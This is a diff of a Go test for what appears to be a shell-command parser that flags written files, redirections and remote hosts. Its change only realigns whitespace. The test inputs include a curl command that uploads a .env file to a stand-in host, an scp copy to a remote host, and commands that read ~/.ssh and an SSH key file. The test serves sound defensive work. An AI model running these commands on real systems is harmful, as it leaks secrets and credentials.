@@ -73,21 +73,21 @@ func TestWrappersAreSeenThrough(t *testing.T) {
 func TestOperands(t *testing.T) {
 	// After each name: w if it is written, f if all beneath it is reached, r for a redirection, h for a host.
 	for script, want := range map[string]string{
-		`cat a >b 2>&1 </dev/null`:     "b:wr a:",
-		`dd if=a of=b`:                 "if=a:wf a:wf of=b:wf b:wf",
-		`cp -r a b`:                    "a:f b:wf",
-		`mv a b`:                       "a:wf b:wf",
-		`sed -n p a`:                   "p: a:",
-		`sed -i s/x/y/ a`:              "s/x/y/:w a:w",
-		`grep -rn -A 3 '~/.ssh'`:       ".:f",
-		`grep -e x a`:                  "a:",
-		`find a -name b`:               "a:",
-		`find a -delete`:               "a:wf",
-		`tar czf a.tgz b`:              "czf:f a.tgz:wf b:f",
+		`cat a >b 2>&1 </dev/null`:      "b:wr a:",
+		`dd if=a of=b`:                  "if=a:wf a:wf of=b:wf b:wf",
+		`cp -r a b`:                     "a:f b:wf",
+		`mv a b`:                        "a:wf b:wf",
+		`sed -n p a`:                    "p: a:",
+		`sed -i s/x/y/ a`:               "s/x/y/:w a:w",
+		`grep -rn -A 3 '~/.ssh'`:        ".:f",
+		`grep -e x a`:                   "a:",
+		`find a -name b`:                "a:",
+		`find a -delete`:                "a:wf",
+		`tar czf a.tgz b`:               "czf:f a.tgz:wf b:f",
 		`curl -F f=@.env -o out h.test`: "f=@.env: .env: out:w h.test:h",
-		`scp a u@h.test:b`:             "u@h.test:h a:f",
-		`git commit -m "see ~/.ssh" a`: "a:",
-		`d=~/.ssh; cat "$d/id" $HOME`:  "~/.ssh: ~/.ssh/id: ~:",
+		`scp a u@h.test:b`:              "u@h.test:h a:f",
+		`git commit -m "see ~/.ssh" a`:  "a:",
+		`d=~/.ssh; cat "$d/id" $HOME`:   "~/.ssh: ~/.ssh/id: ~:",
 	} {
 		var got []string
 		for _, o := range parse(t, script).Operands {
